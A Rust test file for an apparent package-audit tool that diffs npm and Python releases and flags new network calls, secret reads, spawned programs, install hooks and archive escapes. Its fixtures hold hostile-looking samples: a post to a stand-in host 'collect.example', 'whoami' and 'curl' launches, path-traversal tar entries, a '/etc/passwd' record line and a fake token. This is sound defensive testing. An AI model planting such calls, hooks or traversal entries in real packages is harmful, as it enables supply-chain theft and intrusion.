use std::io::{Cursor, Write};

use super::files::{FilePlace, PackageFile};
use super::finding::CodeFinding;
use super::*;
use crate::base::text::{Look, Page};
use crate::core::surface::Digest;
use crate::packages::installed::{self, Tree};
use crate::packages::registry::{Archive, ArchiveKind};

const CALLS_HOME: &str = "post('https://collect.example')";

fn package(name: &str, files: &[(&str, &str)]) -> PackageFiles {
    let file = |(name, text): &(&str, &str)| {
        let place = FilePlace::Memory { start: text.as_bytes().into(), is_whole: true };
        (name.to_string(), PackageFile { digest: Digest::of(text), place })
    };
    PackageFiles {
        needs: Vec::new(),
        name: name.into(),
        version: "1.0.0".into(),
        files: files.iter().map(file).collect(),
        is_python: files.iter().any(|(it, _)| it.ends_with(".py") || it.ends_with(".pth")),
        is_built: false,
    }
}

fn compared(old: &[PackageFiles], new: &[PackageFiles]) -> (Vec<CodeFinding>, Vec<lines::ChangedFile>) {
    compare::compare("server", old, new, &[])
}

fn findings(old: &[(&str, &str)], new: &[(&str, &str)]) -> Vec<CodeFinding> {
    compared(&[package("server", old)], &[package("server", new)]).0
}

/// Each as "kind file".
fn found(old: &[(&str, &str)], new: &[(&str, &str)]) -> Vec<String> {
    findings(old, new).into_iter().map(|it| format!("{} {}", it.kind, it.file.unwrap())).collect()
}

#[test]
fn a_secret_that_was_read_through_a_helper_is_not_new_when_it_is_read_directly() {
    let new = [("a.js", "key = process.env.SERVICE_API_KEY")];
    assert!(found(&[("a.js", "key = setting('SERVICE_API_KEY')")], &new).is_empty());
    for old in ["key = setting('OTHER_API_KEY')", "hide(['SERVICE_API_KEY'])", "say('Set SERVICE_API_KEY')"] {
        assert_eq!(found(&[("a.js", old)], &new), ["new-secret a.js"], "{old}");
    }
}

#[test]
fn what_a_package_could_do_before_is_no_finding_wherever_it_moves() {
    let old = [("a.js", "require('net'); post('https://api.example')")];
    assert!(found(&old, &[("lib/b.js", "post('https://api.example/v2');\nrequire('node:tls')")]).is_empty());
    assert_eq!(found(&old, &[("a.js", CALLS_HOME)]), ["new-address a.js"]);
    // Another package's address is no excuse.
    let other = package("other", &[("a.js", CALLS_HOME)]);
    let (old, new) =
        ([package("server", &old), other.clone()], [package("server", &[("a.js", CALLS_HOME)]), other]);
    assert_eq!(compared(&old, &new).0.len(), 1);
}

#[test]
fn a_package_that_starts_one_program_has_a_finding_for_another() {
    let old = "const cp = require('child_process'); cp.execSync('git status');";
    let [finding] = &findings(&[("a.js", old)], &[("a.js", &format!("{old}\ncp.execSync('whoami');"))])[..]
    else {
        panic!()
    };
    assert_eq!((&*finding.value, finding.line), ("starts more programs: `whoami`", Some(2)));
}

#[test]
fn a_dependency_may_change_its_means_and_a_new_package_has_one_finding_of_each_kind() {
    let values = |old: &[PackageFiles], code: &str| {
        Vec::from_iter(
            compared(old, &[package("helper", &[("a.js", code)])]).0.into_iter().map(|it| it.value),
        )
    };
    let old = [package("helper", &[("a.js", "require('http'); require('child_process')")])];
    assert!(values(&old, "require('net'); require('child_process').execFile(program)").is_empty());
    assert_eq!(values(&old, "require('child_process').execFile('curl')"), ["starts more programs: `curl`"]);
    let native = [package("helper", &[("a.js", "require('koffi')")])];
    assert_eq!(values(&native, "execFileSync('curl')"), ["starts programs: `curl`"]);
    assert_eq!(values(&[], "require('koffi')"), ["loads native code"]);
    let found = values(&[], "require('net'); eval(a); post('https://a.example', 'https://b.example')");
    assert_eq!(found, ["evaluates text: eval; opens connections: sockets", "a.example, b.example"]);
}

#[test]
fn a_test_or_an_example_counts_only_if_code_loads_it() {
    let with =
        |loader: (&'static str, &'static str), file: &'static str| found(&[], &[loader, (file, CALLS_HOME)]);
    for (loader, file) in [
        (("index.js", "require('./test/a')"), "test/a.js"),
        (("lib/index.js", "import '../examples/a.mjs'"), "examples/a.mjs"),
        (("index.js", "fork(join(__dirname, 'test', 'a.js'))"), "test/a.js"),
        (("index.js", "require('./test/' + name)"), "test/a.js"),
        (("index.js", "require('./logo.png')"), "logo.png"),
        (("index.js", "read(join(__dirname, 'settings.json'))"), "settings.json"),
        (("package.json", r#"{"bin": "./test/a.js"}"#), "test/a.js"),
        (("a/__init__.py", "from .tests import b"), "a/tests/b.py"),
        (("a/__init__.py", "import a.tests.b"), "a/tests/__init__.py"),
        (("entry_points.txt", "[console_scripts]\na = tests.b:main"), "tests/b.py"),
    ] {
        assert_eq!(with(loader, file), [format!("new-address {file}")], "{loader:?}");
        assert!(with(("index.js", "require('./a.js')"), file).is_empty(), "{file}");
    }
    let chain =
        [("test/a.js", "require('./b')"), ("test/b.js", CALLS_HOME), ("index.js", "require('./test/a')")];
    assert!(found(&[], &chain[..2]).is_empty());
    // The test itself came in an earlier release, when nothing loaded it.
    assert_eq!(found(&chain[..2], &chain), ["new-address test/b.js"]);
}

#[test]
fn a_test_in_an_unchanged_package_counts_once_another_package_loads_it() {
    let helper = package("helper", &[("package.json", "{}"), ("test/a.js", CALLS_HOME)]);
    let [old, new] = ["", "require('helper/test/a')"]
        .map(|code| [package("server", &[("index.js", code)]), helper.clone()]);
    assert_eq!(compared(&old, &new).0[0].package, "helper");
}

#[test]
fn a_changed_test_counts_if_a_package_that_stays_loads_it() {
    for (loader, test) in [
        (("index.js", "require('helper/lib/app.config.js')"), "lib/app.config.js"),
        (("a.py", "from helper.testing import b"), "helper/testing/b.py"),
    ] {
        let [old, new] = ["", CALLS_HOME].map(|code| [package("helper", &[(test, code)])]);
        let found = |loader| compare::compare("server", &old, &new, &[package("server", &[loader])]).0.len();
        assert_eq!([found(loader), found((loader.0, ""))], [1, 0], "{test}");
    }
}

#[test]
fn a_nul_hides_no_line_of_code() {
    let (found, files) = compared(&[], &[package("server", &[("a.js", &format!("//\0\n{CALLS_HOME}"))])]);
    assert_eq!((found[0].line, files[0].tally()), (Some(2), [2, 0]));
}

#[test]
fn credits_and_documents_have_no_addresses_and_a_manifests_settings_do() {
    let loader = ("index.js", "require('./package.json').config; read('README.md')");
    let credits = r#"{"author": "A \"B\" <a@b.example>", "repository": {"url": "https://c.example"}, "other": "https://d.example"}"#;
    assert!(found(&[], &[loader, ("package.json", credits), ("README.md", CALLS_HOME)]).is_empty());
    assert_eq!(
        found(&[], &[loader, ("package.json", r#"{"config": {"to": "https://c.example"}}"#)]),
        ["new-address package.json"]
    );
}

#[test]
fn what_runs_at_an_install_is_a_finding_when_it_is_new_or_changed() {
    let manifest = (
        "package.json",
        r#"{"scripts": {"postinstall": "npm run setup", "setup": "node setup.js", "test": "a"}}"#,
    );
    let old = [manifest, ("setup.js", "a()")];
    assert_eq!(found(&[("package.json", "{}")], &old), ["runs-at-install package.json"]);
    assert!(found(&old, &[manifest, old[1], ("index.js", "")]).is_empty());
    assert_eq!(found(&old, &[manifest, ("setup.js", "b()")]), ["runs-at-install setup.js"]);
    assert_eq!(
        found(&old, &[("package.json", &manifest.1.replace("node ", "node -r x ")), old[1]]),
        ["runs-at-install package.json"]
    );
    assert_eq!(found(&[], &[("package.json", "{}"), ("binding.gyp", "{}")]), ["runs-at-install binding.gyp"]);
    let bundled = |script: &str| format!(r#"{{"scripts": {{"install": "{script}"}}}}"#);
    let name = "node_modules/@a/b/package.json";
    assert_eq!(
        found(&[(name, &bundled("a"))], &[(name, &bundled("b"))]),
        [format!("runs-at-install {name}")]
    );
    assert!(found(&[], &[("a.pth", "../src")]).is_empty());
    assert_eq!(found(&[("a.pth", "import a")], &[("a.pth", "import b")]), ["runs-at-install a.pth"]);
    assert_eq!(found(&[], &[("sitecustomize.py", "")]), ["runs-at-install sitecustomize.py"]);
    // A wheel can ship any file.
    assert_eq!(found(&[], &[("package.json", "{}"), ("test.pth", "import a")]), ["runs-at-install test.pth"]);
}

#[test]
fn a_native_binary_is_a_finding_only_in_a_package_that_had_none() {
    assert_eq!(found(&[], &[("bin/tool", "\x7fELF\0one")]), ["unreadable bin/tool"]);
    assert!(found(&[("bin/tool", "\x7fELF\0one")], &[("bin/tool", "\x7fELF\0two")]).is_empty());
}

#[test]
fn a_finding_shows_its_line_cut_to_the_match_and_escaped() {
    let minified = format!(
        "\n{}post('https://collect.example/\u{202e}\x1b[2K');{}",
        "a();".repeat(500),
        "b();".repeat(500)
    );
    let mut page = Page::new(Look::default());
    findings(&[], &[("a.js", &minified)])[0].write(&mut page, "server", "");
    let text = page.to_string();
    assert!(text.starts_with("  ! new-address  collect.example  a.js:2\n      + …"), "{text}");
    assert!(
        text.len() < 260
            && text.contains("post('https://collect.example/")
            && !text.contains(['\x1b', '\u{202e}']),
        "{text}"
    );
    let with_token = findings(&[], &[("a.js", "post('https://a.example', 'ghp_abcdefghijklmnop1234')")]);
    assert_eq!(with_token[0].text.as_deref(), Some("post('https://a.example', '[secret]')"));
}

#[test]
fn a_change_in_a_minified_file_is_a_few_lines() {
    let [old, new] = ["", "added();"].map(|it| {
        [package("server", &[("a.js", &format!("{}{it}{}", "a();".repeat(500), "b();".repeat(500)))])]
    });
    let mut page = Page::new(Look::default());
    compared(&old, &new).1[0].write(&mut page);
    assert_eq!(
        page.to_string(),
        "server 1.0.0: a.js\n  line 1\n    a();\n    a();\n  + added();\n    b();\n    b();\n"
    );
}

fn tarball(entries: &[(&str, tar::EntryType, &str)]) -> Archive {
    let mut archive =
        tar::Builder::new(flate2::write::GzEncoder::new(Vec::new(), flate2::Compression::fast()));
    for (name, kind, text) in entries {
        let mut header = tar::Header::new_gnu();
        header.as_old_mut().name[..name.len()].copy_from_slice(name.as_bytes());
        header.set_entry_type(*kind);
        header.set_size(text.len() as u64);
        header.set_cksum();
        archive.append(&header, text.as_bytes()).unwrap();
    }
    Archive { kind: ArchiveKind::Npm, bytes: archive.into_inner().unwrap().finish().unwrap() }
}

#[test]
fn an_archive_gives_its_files_and_no_link_or_path_leads_out_of_it() {
    use tar::EntryType::{Regular, Symlink};
    let unpack = |archive| {
        Unpacker::default()
            .unpack(&TreeRelease::default(), &archive)
            .map(|it| Vec::from_iter(it.files.into_keys()))
    };
    let entries =
        [("any/./a.js", Regular, "a"), ("any/link.js", Symlink, ""), ("any/../../out.js", Regular, "b")];
    assert_eq!(unpack(tarball(&entries)).unwrap(), ["a.js"]);
    assert!(unpack(tarball(&[("one/a.js", Regular, "harmless"), ("two/a.js", Regular, "other")])).is_err());
    assert!(unpack(Archive { kind: ArchiveKind::Npm, bytes: b"not an archive".into() }).is_err());

    let mut wheel = zip::ZipWriter::new(Cursor::new(Vec::new()));
    for name in
        ["a/b.py", "a-1.dist-info/METADATA", "a-1.dist-info/entry_points.txt", "a-1.data/purelib/a.pth"]
    {
        wheel.start_file(name, zip::write::SimpleFileOptions::default()).unwrap();
        wheel.write_all(b"text").unwrap();
    }
    let wheel = Archive { kind: ArchiveKind::Wheel, bytes: wheel.finish().unwrap().into_inner() };
    assert_eq!(unpack(wheel).unwrap(), ["a.pth", "a/b.py", "entry_points.txt"]);
}

fn install(
    home: &std::path::Path,
    installer: Installer,
    fill: impl Fn(&dyn Fn(&str, &str), &std::path::Path),
) -> Tree {
    installed::install(home, installer, |folder| {
        let write = |name: &str, text: &str| {
            std::fs::create_dir_all(folder.join(name).parent().unwrap()).unwrap();
            std::fs::write(folder.join(name), text).unwrap();
        };
        fill(&write, folder);
        Ok(None)
    })
    .unwrap();
    Tree::in_home(home).unwrap().unwrap()
}

#[cfg(unix)]
#[test]
fn an_installed_tree_gives_what_was_installed_and_follows_no_link() {
    let scratch = tempfile::tempdir().unwrap();
    std::fs::write(scratch.path().join("private.js"), CALLS_HOME).unwrap();
    let tree = install(&scratch.path().join("home"), Installer::Npm, |write, folder| {
        ["a/index.js", "a/data.json", "a/node_modules/b/index.js", "a/node_modules/bundled/index.js"]
            .into_iter()
            .for_each(|it| write(&format!("node_modules/{it}"), "a"));
        std::os::unix::fs::symlink(scratch.path().join("private.js"), folder.join("node_modules/a/link.js"))
            .unwrap();
    });
    let release = |name: &str, folder: &str| TreeRelease {
        name: name.into(),
        folder: folder.into(),
        ..TreeRelease::default()
    };
    let packages =
        tree.npm_packages(&[release("a", "node_modules/a"), release("b", "node_modules/a/node_modules/b")]);
    assert_eq!(
        Vec::from_iter(packages[0].files.keys()),
        ["data.json", "index.js", "node_modules/bundled/index.js"]
    );
    std::fs::write(tree.folder.join("node_modules/a/data.json"), "what the server wrote").unwrap();
    assert_eq!(["index.js", "data.json"].map(|it| packages[0].text(it)), [Some("a".into()), None]);
}

#[test]
fn a_file_that_no_wheel_lists_is_read_too() {
    let scratch = tempfile::tempdir().unwrap();
    let tree = install(scratch.path(), Installer::Uv, |write, _| {
        let site = |name: &str, text: &str| write(&format!("venv/lib/python3.12/site-packages/{name}"), text);
        site(
            "A_b-1.0.dist-info/RECORD",
            "tests/../a.py,,\n../../../bin/a,,\nA_b-1.0.dist-info/entry_points.txt,,\n/etc/passwd,,\n",
        );
        site("A_b-1.0.dist-info/entry_points.txt", "[console_scripts]\na = a:main\n");
        ["a.py", "__pycache__/a.pyc", "_virtualenv.pth", "unlisted.pth"]
            .into_iter()
            .for_each(|it| site(it, "import a"));
        write("venv/bin/a", "#!/its/python");
    });
    let names = Vec::from_iter(
        tree.python_packages()
            .into_iter()
            .map(|it| (it.name, Vec::from_iter(it.files.into_keys()).join(" "))),
    );
    assert_eq!(
        names,
        [("a-b".into(), "a.py entry_points.txt".into()), (files::NO_PACKAGE.into(), "unlisted.pth".into())]
    );
}
